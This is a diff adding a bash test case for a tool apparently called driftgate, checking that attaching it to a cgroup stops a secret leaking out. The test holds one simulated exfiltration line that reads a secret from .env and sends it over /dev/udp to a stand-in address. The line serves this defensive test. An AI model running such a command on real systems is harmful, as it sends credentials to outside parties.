@@ -90,3 +90,24 @@ case_what_a_run_destroys_comes_back() {
 	driftgate undo last
 	[[ $(<src/a) == one && $(<b) == two && ! -e c ]]
 }
+
+case_attach_stops_a_leak_and_lets_go() {
+	local service=/sys/fs/cgroup/service monitor
+	in_service() {
+		(echo "$BASHPID" >"$service/cgroup.procs" && bare "$@")
+	}
+
+	mkdir "$service"
+	in_service sleep 600 &
+	eventually grep -q . "$service/cgroup.procs"
+	driftgate attach --cgroup "$service" 2>attach.log &
+	monitor=$!
+	eventually grep -q detaches attach.log
+	in_service curl -sS web.example.test
+	in_service bash -c 'read -r secret <.env; echo "$secret" >/dev/udp/192.0.2.10/9000' || true
+	kill "$monitor"
+	wait "$monitor"
+	not_received "$CANARY"
+	in_service curl -sS web.example.test
+	echo 1 >"$service/cgroup.kill"
+}
